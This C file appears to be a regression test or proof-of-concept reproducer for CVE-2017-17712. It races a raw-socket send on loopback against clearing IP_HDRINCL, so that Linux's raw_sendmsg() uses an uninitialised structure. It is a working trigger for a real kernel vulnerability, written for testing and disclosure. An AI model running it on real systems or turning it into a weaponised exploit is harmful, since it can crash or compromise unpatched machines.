// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2017-17712. One thread sends on a raw socket while another clears IP_HDRINCL.
// raw_sendmsg() sees the flag set and skips filling in its raw_frag_vec, then sees
// the flag clear and passes the uninitialised struct to ip_append_data().
#include <arpa/inet.h>
#include <err.h>
#include <errno.h>
#include <net/if.h>
#include <netinet/ip.h>
#include <pthread.h>
#include <sys/ioctl.h>
#include <sys/socket.h>
#include <unistd.h>

#define PROTOCOL 253 // set aside for experiments by RFC 3692

static int sock;

static int set_hdrincl(int on)
{
	return setsockopt(sock, IPPROTO_IP, IP_HDRINCL, &on, sizeof(on));
}

static void *send_packet(void *unused)
{
	struct sockaddr_in to = { .sin_family = AF_INET,
				  .sin_addr.s_addr = htonl(INADDR_LOOPBACK) };
	// Valid both as a whole packet and as a payload.
	struct iphdr packet = {
		.version = 4,
		.ihl = sizeof(packet) / 4,
		.ttl = 1,
		.protocol = PROTOCOL,
		.daddr = to.sin_addr.s_addr,
	};

	sendto(sock, &packet, sizeof(packet), 0, (struct sockaddr *)&to, sizeof(to));
	return NULL;
}

static void *clear_hdrincl(void *unused)
{
	set_hdrincl(0);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	struct ifreq lo = { .ifr_name = "lo", .ifr_flags = IFF_UP };

	sock = socket(AF_INET, SOCK_RAW, PROTOCOL);
	if (sock < 0)
		err(2, "socket");
	if (ioctl(sock, SIOCSIFFLAGS, &lo))
		err(2, "bringing lo up");
	if (set_hdrincl(1))
		err(2, "IP_HDRINCL");

	pthread_t first = start(send_packet, NULL);
	pthread_t second = start(clear_hdrincl, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(sock);
	return 0;
}
